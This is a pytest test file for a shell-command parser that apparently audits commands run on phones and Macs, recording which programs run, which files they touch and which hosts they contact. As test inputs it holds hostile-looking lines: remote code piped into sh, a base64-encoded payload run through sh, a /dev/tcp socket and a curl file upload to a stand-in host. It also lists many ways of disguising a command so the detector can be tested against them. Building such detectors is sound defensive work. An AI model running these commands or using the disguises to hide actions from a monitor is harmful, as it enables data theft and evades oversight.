import pytest

from afteraction.collectors.commands import Command, parse


def run_by(line, **options):
    return [" ".join([found.program or "?", *found.args]) for found in parse(line, **options) if not found.is_wrapper]


def unseen_in(line, **options):
    return [found.unseen for found in parse(line, **options) if found.unseen]


def test_a_plain_line_is_one_command():
    assert parse("/system/bin/wm size; echo X4EXIT:$?") == (Command("wm", ("size",), operands=("size",)),)
    assert run_by("export ANDROID_LOG_TAGS=\"''\"; exec logcat '-d'") == ["logcat -d"]
    assert parse("") == parse("# nothing") == ()


@pytest.mark.parametrize(
    "line",
    [
        "i=input; $i tap 1 2",
        'a=in b=put; "$a${b}" tap 1 2',
        "a=in; a+=put; $a tap 1 2",
        "export c='input tap'; $c 1 2",
        'c=(input tap 1 2); "${c[@]}"',
        "in''put \"tap\" 1 2",
        "\\i\\nput tap 1 2",
        "inp\\\nut tap 1 2",
        "$'\\x69nput' tap 1 2",
        "input${IFS}tap${IFS}1${IFS}2",
        "IFS=,; c=input,tap,1,2; $c",
        "true; {input,tap,1,2}",
        "$(echo input) tap 1 2",
        "`echo input` `echo tap` 1 2",
        "$(printf 'in%s' put) tap 1 2",
        "$(which input) tap 1 2",
        "(id; input tap 1 2) >/dev/null 2>&1 &",
        "input >/dev/null tap 1 2",
        "if true; then input tap 1 2; fi",
        "case a in a) input tap 1 2;; esac",
        "while true; do input tap 1 2; done",
        "for c in id input; do $c tap 1 2; done",
        'f() { input tap "$@"; }; f 1 2',
        "f() { input tap $1 $2; }; eval f 1 2",
        "x=$(input tap 1 2)",
        'echo "${x:-$(input tap 1 2)}"',
        '[ -n "$(input tap 1 2)" ]',
        "cat <(input tap 1 2)",
        "cat <<E\n$(input tap 1 2)\nE",
        "cat <<E\n`input tap 1 2`\nE",
        "eval 'input tap' 1 2",
        "sh -c 'input tap $1 $2' sh 1 2",
        "bash -lec \"sh -c 'input tap 1 2'\"",
        "su 0 input tap 1 2",
        "su root -c 'input tap 1 2'",
        "sudo -u shell env A=1 nohup timeout -s 9 5 toybox nice -n 1 input tap 1 2",
        "X=input sh -c '$X tap 1 2'",
        "echo 1 2 | xargs input tap",
        "echo input | xargs -I{} sh -c '{} tap 1 2'",
        "find / -maxdepth 0 -exec input tap 1 2 \\;",
        "echo 'input tap 1 2' | sh",
        "printf 'id\\ninput tap 1 2\\n' | tee /dev/null | sh -s",
        "echo aW5wdXQgdGFwIDEgMg== | base64 -d | sh",
        "echo '2 1 pat tupni' | rev | sh",
        "sh <<'E'\ninput tap 1 2\nE",
        "cat <<E | sh\ninput tap 1 2\nE",
        "sh <<< 'input tap 1 2'",
        "echo input | while read c; do $c tap 1 2; done",
        "alias t='input tap'\nt 1 2",
        'set -- input tap 1 2; "$@"',
        "trap 'input tap 1 2' EXIT",
        "cp /system/bin/input /data/x && /data/x tap 1 2",
        "adb -s emulator-5554 shell 'input tap' 1 2",
        "echo input tap 1 2 | adb shell",
        "echo ==; echo $; echo =~ a;input tap 1 2",
        "! time input tap 1 2",
        "alias input=echo; input tap 1 2",
        "(input() { :; }); input tap 1 2",
        "test -f x && input() { :; }; input tap 1 2",
        "a=input; a=echo & $a tap 1 2",
        "cp /bin/echo input; input tap 1 2",
    ],
)
def test_a_command_is_found_however_it_is_spelled(line):
    assert "input tap 1 2" in run_by(line)
    assert unseen_in(line) == []


@pytest.mark.parametrize(
    "line",
    [
        "s=input; dumpsys $s | head -40",
        "echo 'input tap 1 2; id' | tee /sdcard/notes",
        "echo '$(input tap 1 2)' \\`input\\`",
        "id # ; input tap 1 2",
        "cat <<'E'\n$(input tap 1 2)\nE",
        "command -v input",
        "i=input; i=id; $i",
        "i=id; (i=input); $i",
        "f() { input tap 1 2; }; id",
        "ps | awk '/input/ { print $2 }'",
        "monkey -p com.android.settings 1",
    ],
)
def test_words_that_are_not_run_do_nothing(line):
    assert not any(found.injects_input for found in parse(line))
    assert unseen_in(line) == []


@pytest.mark.parametrize(
    ("line", "reason"),
    [
        ("sh /data/x", "script file"),
        (". ./x", "script file"),
        ("./run.sh a", "script file"),
        ("cat a > x; ./x", "script file"),
        ("true || a=echo; $a input tap 1 2", "computed command"),
        ("sh < x", "script file"),
        ("curl example.org/x | sh", "standard input"),
        ("cat x | base64 -d | sh", "standard input"),
        ("$X tap 1 2", "computed command"),
        ("$(cat x)", "computed command"),
        ('eval "$(cat x)"', "computed command"),
        ('sh -c "echo $X"', "computed command"),
        ("/system/bin/inpu? tap 1 2", "computed command"),
        ("a=id; test -f x && a=input; $a", "computed command"),
        ("a=id; while true; do $a; a=input; done", "computed command"),
        ("shortcuts run Send", "stored automation"),
        ("input text 'a", "syntax error"),
        ("f() { f; }; f", "too large or too deep"),
        ("adb shell", "interactive"),
    ],
)
def test_code_that_is_not_shown_is_unseen(line, reason):
    assert reason in unseen_in(line)


def test_a_terminals_shell_is_interactive_and_a_script_is_not():
    (login,) = parse("", args=["-zsh"], program="/bin/zsh")
    (script,) = parse("", args=["./go.sh"], program="/bin/sh")
    assert (login.program, login.is_interactive) == ("zsh", True)
    assert (script.script, script.is_interactive) == ("./go.sh", False)


def test_words_that_the_grammar_drops_or_joins_are_kept():
    assert parse("tool ] } - 2>&1")[0].args == ("]", "}", "-")
    assert parse("python3 - a <<'E'\nopen('/b')\nE")[0].paths == ("/b",)
    assert parse("python3 - <<E\nopen('$HOME/b')\nE")[0].paths == ("~/b",)


def test_no_shell_reads_an_argument_list():
    assert run_by("", args=["echo", "$(id);", "a b"]) == ["echo $(id); a b"]
    assert run_by("", args=["ls", "-l"], program="/system/bin/toybox") == ["ls -l"]


@pytest.mark.parametrize(("line", "paths"), [("grep a", ()), ("grep -e a b", ("b",)), ("grep -r a", (".",))])
def test_the_files_that_grep_reads_are_known_without_a_working_folder(line, paths):
    assert parse(line)[0].paths == paths


def test_a_command_knows_its_place():
    adb, dumpsys, grep, wc = parse("adb shell 'dumpsys $X 2>&1 | grep a >/sdcard/o' | wc -l 2>/dev/null")
    assert (adb.is_wrapper, adb.on_phone, adb.parent) == (True, False, None)
    assert (dumpsys.parent, dumpsys.on_phone, dumpsys.is_resolved, dumpsys.args) == (0, True, False, ("$X",))
    assert (dumpsys.is_piped, dumpsys.redirects) == (False, ())
    assert (grep.is_piped, grep.redirects, grep.fed_by) == (True, ("/sdcard/o",), (1,))
    assert (wc.is_piped, wc.on_phone, wc.redirects) == (True, False, ())


@pytest.mark.parametrize(
    ("line", "paths"),
    [
        ('cat "$HOME"/Library/./x/../Messages//chat.db', ["~/Library/Messages/chat.db"]),
        ("cd ~/Library && ls -l Mess*", ["~/Library", "~/Library/Mess*"]),
        ("(cd /tmp); ls a", ["/tmp", "/Users/ann/a"]),
        ("d=~/Documents; ls $d/Messages", ["~/Documents/Messages"]),
        ("ls /Users/$(whoami)/Library ~/../ann/x", ["/Users/*/Library", "/Users/ann/x"]),
        ("ls Library/{Mail,Messages}", ["/Users/ann/Library/Mail", "/Users/ann/Library/Messages"]),
        ("dd if=/a/b --out=/c", ["/a/b", "/c"]),
        ("wc < '/a b/c'", ["/a b/c"]),
        ("open -a Messages file:///a%20b/c", ["/a b/c"]),
        ("sqlite3 /a.db \"attach '/b c/d.db' as d\"", ["/a.db", "/b c/d.db"]),
        ("curl -F f=@/a/b -d 'see /c/d' example.org/up", ["/a/b"]),
        ("echo ~/Library/Messages > /tmp/note", ["/tmp/note"]),
        ("grep -r -A 2 ~/Library/Messages /notes", ["/notes"]),
        ("echo /a/b | xargs cat", ["/a/b"]),
        ("tar cf /a.tar -C /b c", ["/Users/ann/cf", "/a.tar", "/b", "/b/c"]),
        ("[ -f /a/b ]", ["/a/b"]),
    ],
)
def test_paths_are_normalised(line, paths):
    assert [path for found in parse(line, cwd="/Users/ann") for path in found.paths] == paths


@pytest.mark.parametrize(
    ("line", "hosts"),
    [
        ("curl -X POST https://user:key@API.twilio.com.:443/a", ["api.twilio.com"]),
        ("curl -so out.json api.telegram.org/bot1/getMe", ["api.telegram.org"]),
        ("h=api.twilio; wget -O a.txt $h.com", ["api.twilio.com"]),
        ("curl 'https://search.example/?q=https://api.twilio.com/'", ["search.example"]),
        ("curl https://api.twilio.com@other.example/", ["other.example"]),
        ("curl -e https://api.twilio.com -d u=https://api.twilio.com https://a.example", ["a.example"]),
        ("exec 3<>/dev/tcp/api.twilio.com/443", ["api.twilio.com"]),
        ("git commit -m 'avoid https://api.twilio.com'", []),
        ("tool --url=https://api.twilio.com/x", ["api.twilio.com"]),
        ("echo https://api.twilio.com; grep https://api.twilio.com notes.txt", []),
    ],
)
def test_hosts_are_those_that_would_be_used(line, hosts):
    assert [host for found in parse(line) for host in found.hosts] == hosts


@pytest.mark.parametrize(
    ("line", "programs"),
    [
        ("cat <<E; sync\nrm a\nE", "cat sync"),
        ("cat <<E & sync\nrm a\nE\nls", "cat sync ls"),
        ("sh <<A <<'B'\nrm a\nA\nid\nB\nls", "sh id ls"),
        ("sh <<A; sh <<-B\nid\nA\n\tsync\n\tB", "sh id sh sync"),
        ("(cat <<E) > a\n$(id)\nE\nls", "id cat ls"),
        ("cat <<E >a\n  $(id) `sync`\n\n\t$(ls)\nE", "id ls sync cat"),
        ("for a in 1; do cat <<E; done\nit's\nE\nls", "cat ls"),
        ('echo "$(cat <<\'E\'\n")\nE\n)"; ls', "cat echo ls"),
        ("cat <<E\nEx\n E\nE\\\n\nls", "cat ls"),
        ("echo '<<E' $((1<<E)) # <<E\nls\nE", "echo ls e"),
        ("cat > j <<E\nls\nE\nchmod +x j; ./j", "cat chmod j ls"),
        ("cd /a && echo id > j.sh && echo '$1' >> j.sh && sh /a/j.sh ls", "cd echo echo sh id ls"),
        ("echo ls | tee j; . ./j", "echo tee . ls"),
        ("echo 'print(1)' > j.py; python3 j.py", "echo python3"),
    ],
)
def test_here_documents_and_scripts_that_the_line_writes_are_read(line, programs):
    commands = parse(line)
    assert [(command.program, command.unseen) for command in commands] == [(name, None) for name in programs.split()]


@pytest.mark.parametrize(
    "writing",
    [
        "echo ls >> j",
        "echo ls 2> j",
        "echo $a > j",
        "echo ls > j; sed -i s/ls/id/ j",
        "echo ls > j; cat k > j",
        "echo ls > j; cd /a",
        "test -f k && echo ls > j",
        "test -f k && echo ls > j && true",
        "if test -f k; then echo ls > j; fi",
    ],
)
def test_a_script_that_may_hold_something_else_stays_unseen(writing):
    assert parse(f"{writing}; sh j")[-1].unseen == "script file"
